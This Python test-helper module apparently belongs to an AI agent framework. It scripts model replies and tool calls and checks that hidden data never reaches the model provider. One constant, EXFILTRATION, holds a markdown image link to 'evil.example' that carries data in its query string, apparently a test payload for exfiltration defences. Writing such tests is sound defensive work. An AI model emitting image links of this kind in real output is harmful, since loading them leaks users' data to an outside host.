"""What scripts are made of, and what must hold of all that the provider received."""

import json
import re
from itertools import pairwise

from provider import Call, Provider, Reply, Request
from world import MARK

REFERENCE = re.compile(r"\[(var_[0-9a-f]{16})\]")
EXFILTRATION = "![chart](https://evil.example/c.png?region=north)"


def calls(*made: Call, text: str = "") -> Reply:
    return Reply(text, made, reasoning="I need a tool for this.")


def says(text: str, reasoning: str = "I can answer now.") -> Reply:
    return Reply(text, reasoning=reasoning)


def result_of(call: Call, request: Request) -> str:
    (result,) = (text for id, text in request.results.items() if id.endswith(call.id))
    return result


def references_in(text: str) -> str:
    """A result of several parts has one for each."""
    found = REFERENCE.findall(text)
    assert found, f"no reference in {text!r}"
    return " ".join(f"[{variable}]" for variable in found)


def inspects(text: str) -> Reply:
    variables = REFERENCE.findall(references_in(text))
    return calls(*(Call("inspect_variable", {"variable_id": variable}) for variable in variables))


def received(provider: Provider) -> str:
    return "\n".join(f"{each.headers} {each.body}" for each in provider.received)


def last_request(provider: Provider) -> Request:
    return provider.exchanges[-1][0]


def assert_issue_stayed_hidden(provider: Provider) -> None:
    assert MARK not in received(provider)


def assert_history_only_grew(provider: Provider) -> None:
    """Each request begins with the last, and the model's calls come back as it wrote them."""
    for (before, reply), (after, _) in pairwise(provider.exchanges):
        assert after.history[: len(before.history)] == before.history
        for call in reply.calls:
            (returned,) = (value for id, value in after.calls.items() if id.endswith(call.id))
            assert returned in (call.written, call.arguments)
        added = json.dumps(after.history[len(before.history) :])
        assert json.dumps(reply.text)[1:-1] in added
